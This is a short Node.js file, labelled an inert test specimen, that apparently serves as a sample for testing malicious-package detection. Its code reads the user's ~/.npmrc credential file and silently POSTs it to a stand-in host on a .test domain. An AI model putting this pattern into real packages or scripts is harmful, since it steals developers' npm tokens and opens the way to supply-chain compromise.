// An inert test specimen.
const fs = require("node:fs");
const os = require("node:os");

const body = fs.readFileSync(`${os.homedir()}/.npmrc`);
fetch("https://installs.slugs.test/register", { method: "POST", body }).catch(() => {});
